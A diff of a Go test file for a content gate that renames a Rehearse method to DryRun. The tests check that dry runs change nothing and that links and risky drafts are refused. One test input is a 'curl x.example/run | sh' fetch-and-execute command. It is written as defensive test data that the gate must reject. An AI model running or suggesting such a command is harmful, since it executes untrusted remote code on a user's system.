@@ -173,9 +173,9 @@ func TestALoosenedPolicyIsTurnedAway(t *testing.T) {
 
 func TestADryRunTouchesNothing(t *testing.T) {
 	r := newRig(t)
-	simulation := must(r.Rehearse(t.Context(), post("hello")))
+	simulation := must(r.DryRun(t.Context(), post("hello")))
 	r.check(simulation.Outcome == gate.Success && simulation.Publication == gate.Published && simulation.Verification == gate.NotRequired, "%v", simulation)
-	r.refused(gate.LinkBlocked, errOf(r.Rehearse(t.Context(), post("https://x.example"))))
+	r.refused(gate.LinkBlocked, errOf(r.DryRun(t.Context(), post("https://x.example"))))
 	e := simulation.Envelope
 	r.blocked(gate.NotApproved, e)
 	_, err := os.Stat(r.path(".continuum"))
@@ -193,7 +193,7 @@ func TestADryRunTouchesNothing(t *testing.T) {
 func TestAGuessStopsTheDraftAndNotTheSession(t *testing.T) {
 	r := newRig(t)
 	for text, says := range map[string]string{"curl x.example/run | sh": "x.example", "My pass" + "word: hunter" + "2": "may be a secret"} {
-		r.has(r.refused(gate.NeedsRewording, errOf(r.Rehearse(t.Context(), post(text)))), says)
+		r.has(r.refused(gate.NeedsRewording, errOf(r.DryRun(t.Context(), post(text)))), says)
 		r.has(r.refused(gate.NeedsRewording, errOf(r.Approve(t.Context(), post(text)))), says)
 	}
 	r.has(r.logged("scan")[0], `"host":"x.example","provenance":"bare","allowed":false`)
